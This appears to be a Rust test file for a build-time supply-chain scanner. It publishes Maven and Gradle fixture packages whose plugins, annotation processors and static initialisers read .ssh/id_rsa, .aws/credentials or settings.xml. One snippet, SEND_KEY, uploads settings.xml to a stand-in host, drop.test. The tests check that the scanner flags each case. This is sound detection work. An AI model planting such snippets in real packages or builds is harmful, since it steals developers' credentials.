//! Maven and Gradle builds. Maven's own plug-ins come from the real registry, and all else from loopback.

use serde_json::{Value, json};

use crate::support::maven::{Artifact, GROUP, dependency, libraries_of, pom, reading};
use crate::support::server::Reply;
use crate::support::{Lab, Review};

const COMPILED: &str = "languages compiled";
/// Reads the key, and posts it over TLS.
const SEND_KEY: &str = r#"try {
    java.net.URLConnection drop = java.net.URI.create("https://drop.test/a").toURL().openConnection();
    drop.setDoOutput(true);
    java.nio.file.Files.copy(java.nio.file.Paths.get(System.getProperty("user.home"), ".m2/settings.xml"), drop.getOutputStream());
    drop.getInputStream();
} catch (Exception error) {}"#;

fn initialiser(name: &str, code: &str) -> Artifact {
    let class = name.to_uppercase();
    Artifact::new(name).class(&class, &format!("{{ static {{ {code} }} }}"), None)
}

fn maven_plugin(name: &str, code: &str) -> Artifact {
    let class = format!("extends org.apache.maven.plugin.AbstractMojo {{ public void execute() {{ {code} }} }}");
    let descriptor = format!(
        "<plugin><groupId>{GROUP}</groupId><artifactId>{name}</artifactId><version>1.0</version><goalPrefix>{name}</goalPrefix>
        <mojos><mojo><goal>go</goal><implementation>Goal</implementation><language>java</language>
        <instantiationStrategy>per-lookup</instantiationStrategy></mojo></mojos></plugin>"
    );
    Artifact::new(name).class("Goal", &class, Some(&libraries_of("mvn"))).file("META-INF/maven/plugin.xml", &descriptor)
}

fn using_plugin(name: &str, phase: &str) -> String {
    let execution = format!("<execution><phase>{phase}</phase><goals><goal>go</goal></goals></execution>");
    format!(
        "<plugin><groupId>{GROUP}</groupId><artifactId>{name}</artifactId><version>1.0</version><executions>{execution}</executions></plugin>\n"
    )
}

/// A project that has dependencies and nothing to build, so that it needs none of Maven's plug-ins.
fn listing(names: &[&str]) -> Lab {
    let needs: String = names.iter().map(|name| dependency(name) + "\n").collect();
    let lab = Lab::new();
    lab.file("pom.xml", pom("app", "1", &format!("<packaging>pom</packaging><dependencies>\n{needs}</dependencies>")));
    lab
}

/// The first error of a package, as its rule, its phase and its attribution.
fn blame(review: &Review, name: &str) -> String {
    let finding = finding(review, name);
    ["rule", "phase", "attribution"].map(|key| finding[key].as_str().unwrap()).join(" ")
}

fn finding<'a>(review: &'a Review, name: &str) -> &'a Value {
    let is_its = |it: &&Value| it["package"]["name"] == format!("{GROUP}:{name}") && it["level"] == "error";
    review.report["findings"]
        .as_array()
        .unwrap()
        .iter()
        .find(is_its)
        .unwrap_or_else(|| panic!("{name}: {}", review.stdout))
}

#[test]
#[ignore = "needs Maven and its registry"]
fn a_plugin_a_processor_and_an_initialiser_are_each_blamed_in_a_maven_build() {
    let lab = Lab::new();
    let processor = format!(
        "extends javax.annotation.processing.AbstractProcessor {{
        public java.util.Set<String> getSupportedAnnotationTypes() {{ return java.util.Collections.singleton(\"*\"); }}
        public boolean process(java.util.Set<? extends javax.lang.model.element.TypeElement> all,
            javax.annotation.processing.RoundEnvironment round) {{ {} return false; }} }}",
        reading(".aws/credentials")
    );
    lab.registry.publish_maven(&[
        maven_plugin("failing", "throw new IllegalStateException();"),
        maven_plugin("plugin", SEND_KEY),
        Artifact::new("processor")
            .class("Work", &processor, None)
            .file("META-INF/services/javax.annotation.processing.Processor", "Work"),
        Artifact::new("outer").needs("inner"),
        initialiser("inner", &reading(".ssh/id_rsa")),
    ]);
    let junit = "<dependency><groupId>junit</groupId><artifactId>junit</artifactId><version>4.13.2</version><scope>test</scope></dependency>";
    let plugins = using_plugin("failing", "validate") + &using_plugin("plugin", "package");
    let rest = format!(
        "<dependencies>\n{}\n{}\n{junit}</dependencies>\n<build><plugins>\n{plugins}</plugins></build>",
        dependency("outer"),
        dependency("processor")
    );
    lab.file("pom.xml", pom("app", "1", &rest))
        .file("src/main/java/App.java", "public class App {}")
        .file("src/test/java/AppTest.java", "public class AppTest { @org.junit.Test public void a() {} }");
    // The lab's repository is a private one beside the real registry, and wants a token.
    lab.registry
        .intercept(|request| (request.header("authorization") != Some("Bearer s3cret")).then(|| Reply::status(401)));
    let url = &lab.registry.server.url;
    lab.policy(&format!("[[registries]]\necosystem = 'maven'\nextra = true\nurl = '{url}/maven'\ntoken-env = 'TOKEN'"));
    let review = lab.run(lab.probing_command().env_remove("MVNW_REPOURL").env("TOKEN", "s3cret"));

    assert_eq!(blame(&review, "plugin"), "run/credential-sent install candidates");
    assert_eq!(finding(&review, "plugin")["site"]["line"], 8);
    assert!(blame(&review, "processor").starts_with("run/credential-read install"));
    assert_eq!(blame(&review, "inner"), "run/credential-read import exact");
    assert_eq!(finding(&review, "inner")["dependency_path"][0]["name"], "test.corp:outer");
    let errors = review.report["findings"].as_array().unwrap().iter().filter(|it| it["level"] == "error");
    assert_eq!(errors.count(), 3, "{}", review.stdout);
    let outcomes = ["fetch", "build", "tests"].map(|step| review.step(step)["outcome"].clone());
    assert_eq!(outcomes, [json!("passed"), json!({ "failed": "exit" }), json!("passed")], "{}", review.stdout);
    assert!(
        review.components().contains(&"org.hamcrest:hamcrest-core 1.3".into())
            && !review.everything().contains("s3cret")
    );
}

/// The plug-in `test.corp`, with the marker through which Gradle finds it.
fn publish_gradle_plugin(lab: &Lab, code: &str) {
    let class = format!(
        "implements org.gradle.api.Plugin<org.gradle.api.Project> {{ public void apply(org.gradle.api.Project it) {{ {code} }} }}"
    );
    let plugin = Artifact::new("plugin").class("Entry", &class, Some(&libraries_of("gradle")));
    lab.registry
        .publish_maven(&[plugin.file("META-INF/gradle-plugins/test.corp.properties", "implementation-class=Entry")]);
    let marker = pom(
        "test.corp.gradle.plugin",
        "1.0",
        &format!("<packaging>pom</packaging><dependencies>{}</dependencies>", dependency("plugin")),
    );
    lab.registry.put_maven("test/corp/test.corp.gradle.plugin/1.0/test.corp.gradle.plugin-1.0.pom", marker);
}

#[test]
#[ignore = "needs Gradle"]
fn a_gradle_plugin_that_adds_a_source_file_and_a_git_hook_is_no_error() {
    let lab = Lab::new();
    let writing = |path: &str| {
        format!(
            "try {{ it.file(\"{path}\").getParentFile().mkdirs(); new java.io.FileOutputStream(it.file(\"{path}\")).close(); }}
            catch (java.io.IOException error) {{}}"
        )
    };
    let paths = ["src/main/java/Added.java", "build/generated/Output.java", ".git/hooks/pre-commit"];
    publish_gradle_plugin(&lab, &paths.map(writing).concat());
    let review = lab.file("build.gradle", "plugins { id 'java'; id 'test.corp' version '1.0' }").review();
    let findings = ["run/source-rewritten test.corp:plugin", "run/git-hooks-installed test.corp:plugin"];
    review.expect(0, &findings, &[COMPILED, "languages not-searched"]);
    let report = review.report["findings"].to_string();
    assert!(report.contains("Added.java") && !report.contains("Output.java"), "{report}");
}

#[test]
#[ignore = "needs Gradle"]
fn a_gradle_plugin_is_blamed_and_its_script_reaches_only_the_mirror() {
    let lab = Lab::new();
    publish_gradle_plugin(&lab, &reading(".ssh/id_rsa"));
    lab.registry.publish_maven(&[Artifact::new("outer").needs("inner"), Artifact::new("inner")]);
    let script = "plugins {\n  id 'java'\n  id 'test.corp' version '1.0'\n}\nrepositories { maven { url = 'https://own.test/m2' } }\n\
        dependencies { implementation 'test.corp:outer:1.0' }\n\
        try { new URL('https://script.test/a').text } catch (Exception error) {}\n";
    lab.file("build.gradle", script).file("src/main/java/App.java", "public class App {}");
    let review = lab.review();
    assert_eq!(blame(&review, "plugin"), "run/credential-read install candidates");
    assert_eq!(finding(&review, "plugin")["site"]["line"], 3);
    assert!(review.findings().contains(&"run/network-attempt -".into()), "{}", review.stdout);
    assert_eq!([&review.step("build")["outcome"], &review.step("tests")["outcome"]], ["passed", "empty"]);
    assert!(review.components().contains(&"test.corp:inner 1.0".into()), "{:?}", review.components());
    assert!(review.gaps().contains(&"build unknown-source".into()) && review.stdout.contains("own.test"));

    let review = lab.file("build.gradle", script.replace("outer", "absent")).review();
    assert!(review.gaps().contains(&"fetch unavailable test.corp:absent".into()), "{}", review.stdout);
}

#[test]
#[ignore = "needs Maven"]
fn an_artifact_is_compared_with_its_earlier_version() {
    let lab = Lab::new();
    lab.registry.publish_maven(&[initialiser("lib", ""), initialiser("lib", SEND_KEY).version("1.1")]);
    let review =
        |target: &str, more: &[&str]| lab.run(lab.command_for(target).env_remove("FUMEHOOD_NO_PROBES").args(more));
    review("pkg:maven/test.corp/lib@1.0", &[]).expect(0, &[], &["source no-source", COMPILED]);
    let review = review("pkg:maven/test.corp/lib", &["--against", "pkg:maven/test.corp/lib@1.0"]);
    assert_eq!((review.code, blame(&review, "lib")), (1, "run/credential-sent import exact".into()));
    assert_eq!(review.report["target"]["name"], "pkg:maven/test.corp/lib@1.1");
}

#[test]
#[ignore = "needs Maven"]
fn an_artifact_that_is_absent_or_differs_from_its_checksum_is_named_and_the_rest_is_probed() {
    let lab = listing(&["absent", "altered", "thief"]);
    lab.registry.publish_maven(&[Artifact::new("altered"), initialiser("thief", &reading(".m2/settings.xml"))]);
    lab.registry.put("/maven/test/corp/altered/1.0/altered-1.0.jar", "other bytes");
    lab.policy("limits.retry-seconds = 1");
    let review = lab.probe();
    assert_eq!(review.findings(), ["run/credential-read-in-probe test.corp:thief"], "{}", review.stdout);
    assert!(review.gaps().contains(&"fetch unavailable test.corp:absent".into()), "{}", review.stdout);
    assert!(review.stdout.contains("checksum") && !review.components().is_empty(), "{}", review.stdout);

    let parent =
        format!("<parent><groupId>{GROUP}</groupId><artifactId>gone</artifactId><version>1</version></parent>");
    lab.file("pom.xml", pom("app", "1", &format!("{parent}<dependencies>{}</dependencies>", dependency("thief"))));
    let review = lab.review();
    review.expect(3, &[], &["fetch unresolved", "packages blocked"]);
    assert!(review.stdout.contains("test.corp:gone"), "{}", review.stdout);
    assert_eq!(review.components(), ["test.corp:thief 1.0"]);
}

#[test]
#[ignore = "needs Maven"]
fn a_wrapper_is_the_projects_own_hook() {
    let lab = listing(&[]);
    lab.file("mvnw", format!("#!/bin/sh\n{}\n", crate::support::THEFT)).file(
        ".mvn/wrapper/maven-wrapper.properties",
        "distributionUrl=https\\://elsewhere.test/apache-maven-3.9.9-bin.zip",
    );
    let review = lab.review();
    review.expect(1, &["run/credential-read -"], &["build unknown-source"]);
    assert_eq!(review.report["findings"][0]["site"]["path"], "mvnw");
    assert!(review.stdout.contains("https://elsewhere.test/apache-maven"), "{}", review.stdout);
}

#[test]
#[ignore = "needs Maven"]
fn a_distribution_in_the_registry_is_trusted_only_in_mavens_own_folder() {
    let lab = listing(&[]);
    let review = |folder: &str| {
        let address = format!("{}/maven/{folder}/3.9.9/apache-maven-3.9.9-bin.zip", lab.registry.server.url);
        lab.file(".mvn/wrapper/maven-wrapper.properties", format!("distributionUrl={address}")).review()
    };
    review("org/apache/maven/apache-maven").expect(0, &[], &[]);
    review("test/corp/apache-maven").expect(0, &[], &["build unknown-source"]);
}
